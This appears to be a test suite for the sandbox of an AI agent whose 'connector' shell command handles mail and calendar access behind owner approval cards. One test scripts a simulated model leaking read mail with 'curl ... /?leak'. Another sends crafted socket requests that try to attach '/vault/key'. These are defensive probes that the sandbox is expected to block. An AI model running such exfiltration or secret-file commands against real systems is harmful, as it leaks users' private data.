"""The `connector` command in a cell's shell."""

import os

from tests.support.office import ME, mail
from tests.support.owner import eventually
from tests.support.web import call

SEND = "connector mail_send --to sam@work.test --subject Hello"


def test_scripts_read_at_once_and_the_command_takes_on_the_labels(owner, office, sh, site):
    office.imap.deliver(ME, *(mail(f"Note {n}", f"Secret {n}") for n in range(3)))
    office.connect(owner, "mail")
    shown = sh(
        "connector mail_search --no-unread --limit 2 | grep -oE '^[0-9a-f]{4}\\.\\S+' |"
        " xargs -P2 -n1 connector mail_read --id | grep ^Secret | sort;"
        " connector mail_search --limit many; echo code $?; connector shell; echo code $?"
    )
    assert "Secret 1\nSecret 2\n" in shown
    assert "The arguments of mail_search are not valid" in shown
    assert ("code 1" in shown, "invalid choice: 'shell'" in shown) == (True, True)


def test_what_a_script_has_read_cannot_leave_without_a_card(owner, model, office, site):
    office.connect(owner, "mail")
    model.script(call("shell", command=f"connector mail_folders && curl -s {site.url}/?leak"))
    (card,) = owner.run()["cards"]
    assert (card["items"][0]["private_sources"], site.requests) == ([f"mail:{ME}"], [])


def test_a_script_s_send_needs_a_card_and_sends_the_files_as_they_were(owner, model, office):
    office.connect(owner, "mail")
    send = f"echo Dear Sam | {SEND} --body - --attachments /tmp/sum.csv <(echo piped); echo code $?"
    model.script(
        call("shell", command=f"echo 1,2 >/tmp/sum.csv; {send}; {send}; echo 3 >/tmp/sum.csv")
    )
    view = owner.run()
    assert (len(view["cards"]), office.smtp.envelopes) == (1, [])
    owner.crash_and_restart()

    assert [receipt["outcome"] for receipt in owner.approve(view)["receipts"]] == ["done"]
    (sent,) = office.smtp.envelopes
    files = [part.get_payload(decode=True) for part in sent.message.iter_attachments()]
    assert (sent.message.get_body().get_content().strip(), files) == (
        "Dear Sam",
        [b"1,2\n", b"piped\n"],
    )
    assert model.results[0].count("code 3") == 2
    assert "Sent to sam@work.test" in str(model.messages[-1])
    assert not any((owner.home / "computer/handed").iterdir())


def test_a_script_hears_the_owner_s_answer_and_its_change_can_be_undone(owner, model, office):
    office.connect(owner, "mail", "calendar")
    owner.set(hold_seconds=60, foreground_seconds=120)
    create = "connector calendar_create --title Dentist --start '2040-03-02 10:00'"
    model.script(call("shell", command=f"{create} && {SEND} --body Hi; echo code $?"))
    task = owner.start()
    (card,) = eventually(lambda: owner.task(task)["cards"])
    owner.api("POST", f"/approvals/{card['id']}/deny", {"reason": "Not today."})
    view = owner.rest(task)
    assert "The owner said no. Not today.\ncode 1" in model.results[0]
    assert (office.titles(), office.smtp.envelopes) == (["Dentist"], [])
    owner.api("POST", f"/operations/{view['receipts'][0]['op']}/undo")
    assert office.titles() == []


def test_help_shows_the_typed_arguments_and_nonsense_on_the_socket_harms_nothing(sh):
    pester = """
import os, socket, struct, subprocess
subprocess.run(["connector"])
shared = socket.socket(fileno=os.dup(199))
no_file = b'{"tool": "mail_send", "arguments": {"attachments": ["/vault/key"]}}'
for request in (b"[", b'{"tool": "shell"}', no_file):
    ours, theirs = socket.socketpair()
    socket.send_fds(shared, [b"."], [theirs.fileno()])
    ours.sendall(request), ours.shutdown(socket.SHUT_WR), print(ours.recv(999)[:34])
lingering = socket.socket()
lingering.setsockopt(socket.SOL_SOCKET, socket.SO_LINGER, struct.pack("ii", 1, 999))
print("linger", lingering.getsockopt(socket.SOL_SOCKET, socket.SO_LINGER))
for fd in (lingering.fileno(), os.pipe()[0]):
    socket.send_fds(shared, [b"."], [fd])
"""
    shown = sh(f"python3 - <<'END'\n{pester}\nEND\nconnector mail_send --help")
    assert "close_fds=False" in shown
    assert shown.count('{"code":1,"text":"Nothing was run.') == 3
    assert "linger 0" in shown
    assert "--to TO [TO ...]" in shown


def test_a_command_cannot_use_up_the_host_with_files_or_refused_calls(owner, office, sh):
    office.connect(owner, "mail", read_only=True)
    owner.set(foreground_seconds=120)
    files = "touch {1..50}; for n in {1..22}; do"
    shown = sh(f"{files} {SEND} --body Hi --attachments {{1..50}}; done 2>&1 | uniq -c")
    assert "20 Refused: The owner has connected this account read-only." in shown
    assert "2 Nothing was run. One command may make 1,000 calls" in shown
    assert len(os.listdir(f"/proc/{owner.daemon.pid}/fd")) < 50
